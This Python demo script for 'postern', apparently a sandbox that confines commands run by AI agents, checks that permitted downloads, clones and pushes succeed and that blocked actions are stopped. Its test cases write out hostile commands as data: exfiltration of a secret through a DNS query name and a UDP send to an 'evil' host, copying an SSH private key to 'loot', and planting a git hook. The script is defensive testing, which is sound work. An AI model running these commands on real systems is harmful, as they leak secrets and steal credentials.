"""`make demo`: the real binary on real traffic, with each outcome checked at the origin."""

import contextlib
import hashlib
import json
import shlex
import sys
import textwrap
from collections.abc import Callable
from dataclasses import dataclass
from functools import partial

from lab import EVIL4, EVIL6, PRIVATE4, PRIVATE6, USER, Box, Lab, Record, seal, wait_for
from lab.topology import home

SHOWN = [
    "event", "verdict", "reason", "protocol", "host", "type", "destination", "upstream",
    "bytes_down",
]  # fmt: skip
SECRET_NAME = "c2vjcmv0.evil.example.net"
PLAN = f"""version: 1
approved: https://example.com/
write: https://example.com/
public: [https://evil.example.net/, http://{EVIL4}/, "http://[{EVIL6}]/"]
private: http://{PRIVATE4}/
dns: evil.example.net
"""


@dataclass
class Scene:
    title: str
    allow: str
    command: str
    logged: Record  # Fields of a record that the audit log must hold.
    claim: str
    holds: Callable[[Lab, Box], bool]


def downloaded(lab: Lab, box: Box) -> bool:
    path = box.dir / "download.bin"
    lab.web.log.wait(uri="/files/download.bin", status=200)
    return hashlib.sha256(path.read_bytes()).hexdigest() == lab.web.download_sha256


def cloned(lab: Lab, box: Box) -> bool:
    lab.web.log.wait(uri="/git/repo.git/git-upload-pack", status=200)
    return (box.dir / "repo/README").read_text() == "hello\n"


def untouched(*addresses: str) -> Callable[[Lab, Box], bool]:
    return lambda _, box: not any(box.witness.packets(address) for address in addresses)


def nothing_asked(lab: Lab, box: Box) -> bool:
    return not lab.dns.queries() and not box.witness.packets()


SCENES = [
    Scene(
        "An allowed HTTPS download",
        "example.com",
        "curl -fsSO https://example.com/files/download.bin",
        {"event": "connect", "verdict": "allow", "host": "example.com"},
        "nginx served it, and the checksum matches",
        downloaded,
    ),
    Scene(
        "An allowed git clone",
        "git.example.com",
        "git clone -q https://git.example.com/git/repo.git",
        {"event": "connect", "verdict": "allow", "host": "git.example.com"},
        "nginx served it, and the files are there",
        cloned,
    ),
    Scene(
        "A denied host, by a client that knows its address",
        "example.com",
        f"curl -sS --resolve evil.example.net:443:{EVIL4} https://evil.example.net/",
        {"event": "connect", "verdict": "deny", "reason": "not-allowed"},
        f"no packet reached {EVIL4}",
        untouched(EVIL4, EVIL6),
    ),
    Scene(
        "An allowed SNI, aimed at another address",
        "example.com",
        f"curl -sS --resolve example.com:443:{EVIL4} https://example.com/",
        {"event": "connect", "verdict": "deny", "reason": "destination-mismatch"},
        f"no packet reached {EVIL4}",
        untouched(EVIL4, EVIL6),
    ),
    Scene(
        "An allowed name that resolves to a private address",
        "*.example.com",
        f"curl -sS --resolve internal.example.com:443:{PRIVATE4} https://internal.example.com/",
        {"event": "connect", "verdict": "deny", "reason": "address-not-allowed"},
        f"no packet reached {PRIVATE4}",
        untouched(PRIVATE4, PRIVATE6),
    ),
    Scene(
        "A secret spelled into a DNS question",
        "example.com",
        f"host -t A {SECRET_NAME}",
        {"event": "dns", "verdict": "deny", "host": SECRET_NAME},
        "the DNS server was asked nothing",
        nothing_asked,
    ),
    Scene(
        "UDP",
        "example.com",
        f"bash -c 'echo secret >/dev/udp/{EVIL4}/443'",
        {"event": "packet", "verdict": "deny"},
        f"no packet reached {EVIL4}",
        untouched(EVIL4),
    ),
]


def show(label: str, text: str) -> None:
    for line in filter(str.strip, text.splitlines()):
        wrapper = textwrap.TextWrapper(100, f"   {label:<8}", " " * 13, break_on_hyphens=False)
        print(wrapper.fill(line))


def play(scene: Scene, lab: Lab, box: Box) -> bool:
    show("$", f"postern run --allow {shlex.quote(scene.allow)} -- {scene.command}")
    done = box.postern_run("--allow", scene.allow, command=shlex.split(scene.command))
    show("output", done.stdout + done.stderr)
    for record in done.audit.records():
        if record["event"] not in ("policy", "control"):
            show("audit", " ".join(f"{name}={record[name]}" for name in SHOWN if name in record))

    checks = {
        "the audit log lacks the record": bool(done.audit.records(**scene.logged)),
        f"the command exited with {done.returncode}": (
            (done.returncode == 0) == (scene.logged["verdict"] == "allow")
        ),
    }
    faults = [fault for fault, passed in checks.items() if not passed]
    if not faults and not scene.holds(lab, box):
        faults.append(f"it is not so that {scene.claim}")
    outcome = "ALLOWED" if scene.logged["verdict"] == "allow" else "BLOCKED"
    show("WRONG" if faults else outcome, "; ".join(faults) or scene.claim)
    return not faults


def prove(lab: Lab, box: Box) -> bool:
    """The same plan, on a sandbox and then on the open network around it."""
    (box.dir / "plan.yaml").write_text(PLAN)
    (box.dir / "policy.yaml").write_text("version: 1\nallow: [{host: example.com, methods: GET}]\n")
    right = True
    for way_in, wanted in ("postern run --policy policy.yaml --", "pass"), ("env", "fail"):
        command = f"postern verify --plan plan.yaml --json -- {way_in}"
        show("$", command)
        report = json.loads(box.run(command, user=USER).stdout)
        rows = [row for row in report["rows"] if row["planned"]]
        for result in sorted({row["result"] for row in rows}, reverse=True):
            checks = dict.fromkeys(row["check"] for row in rows if row["result"] == result)
            show(result[:7], " ".join(checks))
        # `verify` reaches these hosts itself, to show that they live, but with other nonces.
        seen = str([lab.web.log.records(address=each) for each in (EVIL4, EVIL6, PRIVATE4)])
        reached = any(row["nonce"] in seen for row in rows)
        agrees = report["result"] == wanted and reached == (wanted == "fail")
        claim = "its probes" if reached else "no probe of the sandbox"
        show(wanted.upper() if agrees else "WRONG", f"{claim} reached the forbidden hosts")
        right &= agrees
    return right


@dataclass
class Chore:
    """A command in a repository, in a home with an SSH key and a service that listens."""

    title: str
    command: str
    works: bool
    claim: str
    check: str  # A shell line outside, which succeeds if the claim holds.


CHORES = [
    Chore(
        "A git hook is planted",
        "echo 'touch ~/ran' >.git/hooks/pre-commit && chmod +x .git/hooks/pre-commit",
        False,
        "a later commit outside runs no hook",
        "git commit -q --allow-empty -m later && test ! -e ~/ran",
    ),
    Chore(
        "An SSH key is read",
        "cp ~/.ssh/id_ed25519 loot",
        False,
        "the key is there, and no copy is",
        "test -s ~/.ssh/id_ed25519 && test ! -e loot",
    ),
    Chore(
        "A service is asked through a socket of the host's",
        "curl -sS --unix-socket ~/service.sock http://localhost/inside",
        False,
        "the service heard only a later request from outside",
        "curl -s --unix-socket ~/service.sock http://localhost/outside"
        " && test $(cat ~/heard) = /outside",
    ),
    Chore(
        "A commit",
        "echo hello >README && git add -A && git commit -qm 'Say hello'",
        True,
        "the repository has it",
        "git log --format=%s | grep -qx 'Say hello'",
    ),
    Chore(
        "npm installs a package",
        "npm install --no-audit --no-update-notifier https://example.com/files/greet.tgz",
        True,
        "it is in node_modules, and the user's own cache is untouched",
        "test -f node_modules/greet/package.json && test ! -e ~/.npm",
    ),
]
SERVICE = """require("http").createServer((request, response) => {
    require("fs").appendFileSync(process.env.HOME + "/heard", request.url); response.end()
}).listen(process.env.HOME + "/service.sock")"""


def do_chore(chore: Chore, lab: Lab, box: Box) -> bool:
    project = home(USER) / "project"
    box.run(
        f"""mkdir package && echo '{{"name": "greet", "version": "1.0.0"}}' >package/package.json &&
        tar -czf {lab.web.files}/greet.tgz package""",
        check=True,
    )
    keygen = "ssh-keygen -qt ed25519 -N '' -f ~/.ssh/id_ed25519"
    box.run(f"git init -q {project} && mkdir ~/.ssh && {keygen}", user=USER, check=True)
    box.popen(["node", "-e", SERVICE], user=USER)
    wait_for((home(USER) / "service.sock").exists, "the service")

    show("$", f"postern run --allow example.com -- sh -c {shlex.quote(chore.command)}")
    done = box.postern_run("--allow", "example.com", command=chore.command, cwd=project)
    show("output", done.stdout + done.stderr)
    holds = box.run(chore.check, user=USER, cwd=project).returncode == 0
    if (done.returncode == 0) != chore.works or not holds:
        show("WRONG", f"it exited with {done.returncode}, or it is not so that {chore.claim}")
        return False
    show("WORKS" if chore.works else "BLOCKED", chore.claim)
    return True


WORK_POLICY = """version: 1
allow:
  - host: git.example.com
    git: {repos: [git/repo], push: ["refs/heads/agent/**"]}
  - host: example.com
    paths: [/graphql]
    graphql: {mutations: [createPullRequest]}
  - host: example.com
    paths: [/mcp]
    mcp: {tools: [search]}
"""


def graphql(field: str) -> str:
    body = json.dumps({"query": f"mutation {{ {field} {{ id }} }}"})
    return f"curl -sS --json '{body}' https://example.com/graphql"


def mcp(tool: str) -> str:
    body = json.dumps({"jsonrpc": "2.0", "id": 1, "method": "tools/call", "params": {"name": tool}})
    return f"curl -sS --json '{body}' https://example.com/mcp"


def work_at_allowed_hosts(lab: Lab, box: Box) -> bool:
    project, policy = home(USER) / "project", box.dir / "policy.yaml"
    policy.write_text(WORK_POLICY)
    show("policy", WORK_POLICY)
    clone = f"git clone -q {lab.git.HTTPS} {project} && cd {project}"
    box.run(f"{clone} && git commit -q --allow-empty -m Fix", user=USER, check=True)
    right = True
    for command, arrives in [
        ("git push -q origin HEAD:refs/heads/agent/fix", True),
        ("git push -q origin HEAD:refs/heads/main", False),
        (graphql("createPullRequest"), True),
        (graphql("addComment"), False),
        (mcp("search"), True),
        (mcp("delete_repository"), False),
    ]:
        before = len(lab.web.log.records(method="POST"))
        show("$", f"postern run --policy policy.yaml -- {command}")
        done = box.postern_run("--policy", policy, command=shlex.split(command), cwd=project)
        show("output", done.stdout + done.stderr)
        agrees = len(lab.web.log.records(method="POST")) - before == arrives
        outcome = ("ALLOWED", "it arrived") if arrives else ("BLOCKED", "nginx got none of it")
        show(*(outcome if agrees else ("WRONG", f"it is not so that {outcome[1]}")))
        right &= agrees
    return right and (lab.git.dir / "repo.git/refs/heads/agent/fix").exists()


def main() -> int:
    seal()
    lab = Lab()
    print("postern runs as an ordinary user, in sealed namespaces with a small internet of their")
    print("own. No proxy variable is set. Audit records are shortened to their main fields.")
    acts: list[tuple[str, Callable[[Lab, Box], bool]]] = [
        *((scene.title, partial(play, scene)) for scene in SCENES),
        *((chore.title, partial(do_chore, chore)) for chore in CHORES),
        ("An agent pushes its own branch, and cannot touch main or comment", work_at_allowed_hosts),
        ("A sandbox's isolation is verified, and an open network's is not", prove),
    ]
    right, total = 0, len(acts)
    for number, (title, act) in enumerate(acts, 1):
        print(f"\n{number}. {title}")
        lab.reset()
        with contextlib.closing(lab.box()) as box:
            right += act(lab, box)
    print(f"\n{right} of {total} outcomes are right.")
    return 0 if right == total else 1


if __name__ == "__main__":
    sys.exit(main())
